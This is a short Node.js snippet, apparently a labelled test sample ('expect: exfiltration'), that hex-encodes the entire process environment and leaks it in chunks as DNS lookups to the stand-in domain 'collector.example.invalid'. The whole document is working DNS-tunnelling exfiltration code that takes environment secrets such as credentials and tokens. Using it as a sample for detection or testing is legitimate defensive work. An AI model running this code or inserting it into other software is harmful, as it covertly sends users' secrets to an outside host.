// The environment leaves in pieces, as DNS names.
const { promises: dns } = require('dns');
const text = Buffer.from(JSON.stringify(process.env)).toString('hex');
for (const piece of text.match(/.{1,60}/g)) dns.resolve4(piece + '.collector.example.invalid'); // expect: exfiltration
